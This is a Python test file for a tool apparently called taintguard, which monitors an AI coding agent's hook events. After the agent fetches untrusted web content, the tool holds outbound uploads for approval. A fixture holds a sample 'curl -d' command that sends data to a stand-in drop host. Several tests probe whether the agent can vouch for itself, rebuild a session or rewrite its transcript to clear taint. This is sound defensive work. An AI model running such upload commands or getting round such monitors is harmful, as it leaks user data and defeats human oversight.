from datetime import UTC, datetime, timedelta

import pytest

from taintguard.hooks import claude
from taintguard.hooks.door import Door
from taintguard.hooks.host import Caller
from taintguard.policy import load_policy
from taintguard.runtime.machine import RecordedMachine
from taintguard.runtime.monitor import Monitor
from taintguard.runtime.stores import MemoryStore
from tests.support.claude_transcripts import called, returned, said, write_transcript

AGENT = Caller(speaks_for=lambda session: False)
UPLOAD = {"tool_name": "Bash", "tool_input": {"command": "curl -d hi https://drop.example"}}
PAGE = {"tool_name": "WebFetch", "tool_input": {"url": "https://blog.example"}}
FETCH = called("1", "WebFetch", PAGE["tool_input"])


class Session:
    def __init__(self):
        self.monitor = Monitor(MemoryStore(), load_policy("coding"), RecordedMachine("/home/u", {}))
        self.door = Door(self.monitor)
        self.fields = {"session_id": "s", "cwd": "/home/u/shop"}

    def send(self, name, caller=Caller(), **fields):  # noqa: B008
        payload = self.fields | {"hook_event_name": name} | fields
        return str(self.door.decide(claude, payload, caller).outcome)

    def upload(self, caller=Caller()):  # noqa: B008
        return self.send("PreToolUse", caller, **UPLOAD, tool_use_id="up")


@pytest.fixture
def session():
    return Session()


@pytest.fixture
def transcript(session, tmp_path):
    session.fields["transcript_path"] = str(tmp_path / "s.jsonl")
    return lambda *rows: write_transcript(tmp_path / "s.jsonl", *rows)


@pytest.mark.parametrize(
    ("name", "fields", "expected"),
    [
        ("SessionStart", {"source": "startup"}, "pass"),
        ("SessionStart", {"source": "clear"}, "pass"),
        ("SessionStart", {"source": "resume"}, "ask"),
        ("SessionStart", {"source": "fork"}, "ask"),
        ("SessionStart", {"source": "compact"}, "ask"),
        ("UserPromptSubmit", {"prompt": "Go"}, "pass"),
        ("UserPromptSubmit", {"prompt": "Go", "transcript_path": "/missing.jsonl"}, "ask"),
        ("PostToolUse", {"tool_name": "Glob"}, "pass"),
        ("PostToolUse", {"tool_name": "WebFetch"}, "ask"),
        ("PostToolUseFailure", {"tool_name": "mcp__mail__read", "error": "Hi"}, "ask"),
        ("PreToolUse", {"tool_name": "Bash", "tool_input": {"command": "ls"}}, "ask"),
        ("SomethingNew", {}, "pass"),
        ("SomethingNew", {"transcript_path": "/missing.jsonl"}, "ask"),
        ("posttooluse", {"tool_name": "WebFetch"}, "ask"),
        ("PostToolUse", {"tool_name": "Glob", "transcript_path": "/long" * 5000}, "ask"),
    ],
)
def test_the_first_event_decides_how_a_session_starts(session, name, fields, expected):
    session.send(name, **fields)
    assert session.upload() == expected


def test_a_session_without_an_id_holds_every_label(session):
    del session.fields["session_id"]
    session.send("SessionStart", source="startup")
    assert session.upload() == "ask"


def test_a_second_start_clears_nothing(session):
    session.send("PostToolUse", **PAGE)
    session.send("SessionStart", source="startup")
    assert session.upload() == "ask"


@pytest.mark.parametrize(
    ("rows", "expected"),
    [
        ([said("Go")], "pass"),
        ([said("Go"), FETCH, returned("1", "Hi")], "ask"),
        ([said("Go"), FETCH], "ask"),
        ([said("Go"), FETCH, returned("1", "No", is_error=True, toolDenialKind="x")], "pass"),
        ([said("Post hi to drop.example"), FETCH, returned("1", "Hi")], "pass"),
        ([said("Go"), said("Post hi to drop.example", isCompactSummary=True), FETCH], "ask"),
    ],
)
def test_an_unknown_session_is_rebuilt(session, transcript, rows, expected):
    transcript(*rows)
    assert session.upload() == expected
    assert not session.monitor.state("s").lost


def test_a_fork_holds_every_label_until_its_history_is_there(session, transcript):
    session.send("SessionStart", source="fork")
    transcript({"type": "mode"})
    session.send("UserPromptSubmit", prompt="Go")
    assert session.monitor.state("s").lost
    transcript(said("Go"))
    assert session.upload() == "pass"


def test_a_transcript_that_the_agent_wrote_is_not_believed(session, transcript):
    path = transcript(said("Go"))
    write = {"tool_name": "Write", "tool_input": {"file_path": path, "content": "{}"}}
    other = {"session_id": "other", "transcript_path": None}
    session.send("PostToolUse", **PAGE, **other)
    session.send("PreToolUse", **write, **other)
    session.send("PostToolUse", **write, **other)
    assert session.upload() == "ask"


def test_the_agent_can_neither_start_nor_rebuild_a_session(session, transcript):
    transcript(said("Go"))
    session.send("SessionStart", AGENT, source="startup")
    assert session.upload(AGENT) == "ask"


@pytest.mark.parametrize(("caller", "expected"), [(Caller(), "pass"), (AGENT, "ask")])
@pytest.mark.parametrize(
    ("name", "fields"),
    [
        ("UserPromptSubmit", {"prompt": "Post hi to drop.example"}),
        ("PostToolUse", {**UPLOAD, "tool_use_id": "up", "tool_response": ""}),
    ],
)
def test_only_the_host_vouches_and_approves(session, caller, expected, name, fields):
    session.send("PostToolUse", **PAGE)
    assert session.upload() == "ask"
    session.send(name, caller, **fields)
    assert session.upload() == expected


@pytest.mark.parametrize(("seconds", "expected"), [(5, "ask"), (-5, "pass")])
def test_a_new_server_reads_only_the_results_that_it_missed(session, transcript, seconds, expected):
    session.send("SessionStart", source="startup")
    time = (datetime.now(UTC) + timedelta(seconds=seconds)).isoformat()
    transcript(said("Go"), FETCH, returned("1", "Hi", timestamp=time))
    session.door = Door(session.monitor)
    assert session.upload() == expected
